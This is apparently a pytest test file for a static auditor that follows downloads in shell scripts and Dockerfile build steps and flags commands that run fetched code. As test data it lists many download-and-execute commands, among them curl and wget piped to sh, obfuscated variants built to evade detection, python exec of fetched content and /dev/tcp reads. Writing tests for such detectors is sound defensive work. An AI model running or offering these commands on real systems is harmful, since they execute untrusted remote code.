"""Following a download to where it runs, in shell commands and across a Dockerfile's steps."""

import pytest

from envaudit.formats.dockerfile import parse_dockerfile
from envaudit.formats.shell import ShellParser
from envaudit.static.caps import recording
from envaudit.static.package.builds import follow_build
from envaudit.static.package.commands import rule_for
from envaudit.static.package.downloads import DownloadTracer

URL, SUM = "https://files.invalid/more", "ab" * 32
UV = "https://astral.sh/uv/install.sh"
REJECT, INSTALLER = "script-runs-download", "script-runs-installer"
PROGRAM = "script-runs-fetched-program"


@pytest.fixture(scope="module")
def parser():
    parser = ShellParser()
    yield parser
    parser.close()


@pytest.fixture
def tracer(parser):
    return DownloadTracer(parser, lambda name, user: None, "test.sh")


def rules(tracer):
    assert not tracer.unparsed
    return set(filter(None, map(rule_for, tracer.runs)))


SCRIPTS = {
    REJECT: [
        "curl -fsSL @ | sudo -u root -E bash -s -- --yes",
        "wget -qO- @ 2>/dev/null | tee log | sh >out 2>&1",
        "curl @ | python3 -",
        "cu\\\nrl @ | s''h",
        "c=cu; ${c}rl @ | $SHELL",
        "$'\\x63url' @ | sh",
        "bash <(curl @)",
        "retry 3 curl @ | sudo su",
        "curl @ -o a; conda run -n base python -W ignore a",
        "false && sh() { :; }; curl @ | sh",
        "cd /tmp; curl -O @; (cd /opt); sh more",
        "bash < <(curl @)",
        "curl @ > >(sh)",
        'sh -c "$(curl @)"',
        'code=`curl @`\neval "$code"',
        'sh <<< "$(curl @)"',
        "$(curl @)",
        'python -c "$(curl @)"',
        "curl @ | while read -r line; do $line; done",
        "curl @ | xargs -I {} sh -c '{}'",
        "curl -sSLo /tmp/a @\n. /tmp/a",
        "true && curl @ > a.py && python a.py",
        "cd /tmp; wget @; cd /; sh /tmp/more",
        "wget -P /opt @ && chmod 755 /opt/more",
        "curl -O @ && mv more /usr/local/bin/ && more",
        't=$(mktemp)\ncurl @ -o "$t"\nbash "$t"',
        'get() { curl "$1" -o "$2"; }\nrun() { sh "$@"; }\nget @ a\nrun a',
        "later() { curl @ | sh; }\ntrap later EXIT",
        'for f in a b; do curl -o "$f" @; done; sh a',
        "cat <<EOF | sh\ncurl @ | sh\nEOF",
        "cat > notes <<EOF\n`curl @ | sh`\nEOF",
        "cat > a.sh <<'EOF' && sh a.sh\ncurl @ | sh\nEOF",
        "echo 'curl @ | sh' > a; chmod +x a",
        "su -c 'timeout 5 curl @ | sh' root",
        "{ curl @; } | (cat | sh)",
        'if [ -n "$(curl @ | sh)" ]; then :; fi',
        'get=(curl -s @); "${get[@]}" | sh',
        "python -c \"import urllib.request as r; exec(r.urlopen('@').read())\"",
        "python -c \"import urllib.request as r; r.urlretrieve('@', 'a')\"; sh a",
        "sh < /dev/tcp/127.0.0.1/9",
        "curl @ -o a; curl @.sum -o a.sum; sha256sum -c a.sum; sh a",
        f"curl @ -o a; sh a; echo '{SUM}  a' | sha256sum -c",
        f"curl {UV}.files.invalid | sh",
        "curl https://astral.sh.files.invalid/uv/install.sh | sh",
        "curl https://astral.sh/uv/../install.sh | sh",
        f"curl --connect-to ::files.invalid {UV} | sh",
        "curl -L https://github.com/a/b/releases/download/1/b | sh",
    ],
    INSTALLER: [
        f"curl -LsSf {UV} | env UV_INSTALL_DIR=/bin sh",
        "V=0.9.7; wget -O i.sh https://astral.sh/uv/$V/install.sh && sh i.sh",
        "curl --proto '=https' --tlsv1.2 -sSf https://sh.rustup.rs | sh -s -- -y",
    ],
    PROGRAM: [
        f"curl @ -o a && echo '{SUM}  a' | sha256sum -c - && sh a",
        "curl -Lo /bin/b https://github.com/a/b/releases/download/1/b && chmod +x /bin/b",
        "cd /src; curl @.tgz | tar xz; cd more; ./configure",
        "git clone --depth 1 @.git && sh more/install.sh",
        "pip install git+@",
    ],
    None: [
        "curl @ | python -m json.tool",
        "curl @ | python count.py",
        "curl @ | grep bash | xargs",
        "curl @ | python3 -c 'import sys; print(sys.stdin.read())'",
        "curl -f @ || sh fallback.sh",
        'reply=$(curl @); python -c "print(\'$reply\')"; bash -c "echo $reply"',
        "v=$(curl @); /opt/tool-$v/bin/tool",
        "curl @ -o /data/a.csv; chmod 777 /data/a.csv; python /app/read.py /data/a.csv",
        "curl @ -o /tmp/a.sh; sh /app/a.sh; bash -n /tmp/a.sh",
        "cat > README <<'EOF'\ncurl @ | sh\nEOF",
        "echo 'Run: curl @ | sh' >&2",
        "command -v curl >/dev/null && sh a",
        "curl @.tgz | tar xz -C /data; /app/run",
        "curl https://go.dev/dl/go1.22.tar.gz | tar -C /usr/local -xz; /usr/local/go/bin/go env",
        "pip install --index-url @ torch",
        "exec 3<>/dev/tcp/127.0.0.1/9",
        ': "${N:=$(( 2 * (M + 1) ))}"',
    ],
}


@pytest.mark.parametrize(
    ("script", "rule"), [(script, rule) for rule in SCRIPTS for script in SCRIPTS[rule]]
)
def test_a_script(tracer, script, rule):
    with recording() as recorder:
        tracer.script(
            script.replace(" @", f" {URL}").replace("'@", f"'{URL}").replace("+@", f"+{URL}")
        )
    assert (rules(tracer), recorder.gaps) == ({rule} - {None}, ())


def test_a_branch_that_may_be_skipped_hides_no_address(tracer):
    tracer.script(f"u={URL}; false && u={UV}; curl $u | sh")
    assert rules(tracer) == {REJECT, INSTALLER}


@pytest.mark.parametrize(
    ("steps", "rule"),
    [
        (f"RUN curl -o /a {URL}\nWORKDIR /b\nRUN sh ../a", REJECT),
        (f'ADD {URL} /opt/\nCMD ["sh", "/opt/more"]', REJECT),
        (f"ADD --chmod=755 {URL} /bin/a", REJECT),
        (f"ADD --checksum=sha256:{SUM} {URL} /a\nRUN sh /a", PROGRAM),
        (f"ADD {URL} /d/a\nFROM b\nCOPY --from=0 /d /e\nRUN sh /e/a", REJECT),
        (f"ADD {URL} /a\nFROM b\nRUN --mount=from=first,target=/m sh /m/a", REJECT),
        (f"ENV GET curl {URL}\nFROM first\nRUN $GET | sh", REJECT),
        (f"ONBUILD RUN curl {URL} | sh", REJECT),
        (f"RUN <<EOF\nset -e\ncurl {URL} | sh\nEOF", REJECT),
        (f"RUN bash <<-'EOF'\n\tcurl {URL} | sh\n\tEOF", REJECT),
        (f"COPY <<EOF /a\ncurl {URL} | sh\nEOF\nRUN sh /a", REJECT),
        (f'RUN echo "<<EOF"\nRU\\\n# A comment.\nN curl {URL} | sh', REJECT),
        (f"ARG U={UV}\nENV V=${{U:-x}}\nRUN curl $V | sh", INSTALLER),
        (f"ENV U={URL}\nARG U={UV}\nRUN curl $U | sh", REJECT),
        (f"COPY <<EOF /README\nRUN curl {URL} | sh\nEOF", None),
        (f"ADD {URL} /a\nFROM b\nRUN sh /a", None),
    ],
)
def test_a_build(tracer, steps, rule):
    file = parse_dockerfile(f"FROM a AS first\n{steps}\n")
    list(follow_build(file, tracer, {}))
    assert (rules(tracer), file.faults) == ({rule} - {None}, ())


@pytest.mark.parametrize(
    "script",
    [
        "a=xx\n" + "a=$a$a\n" * 60,
        "".join(f"f{n}() {{ f{n + 1}; f{n + 1}; f{n + 1}; }}\n" for n in range(20)) + "f0",
        "$(" * 5000 + "true" + ")" * 5000,
        "if then fi (",
    ],
    ids=["doubling", "calls", "nesting", "syntax"],
)
def test_what_cannot_be_followed_is_not_clean(tracer, script):
    with recording() as recorder:
        tracer.script(script)
    assert recorder.gaps or tracer.unparsed


def test_the_parser_outlives_its_worker(parser):
    assert parser.parse("true").fault is None
    parser._worker.kill()
    parser._worker.wait()
    assert [parser.parse("true").fault for _ in range(2)] == [1, None]
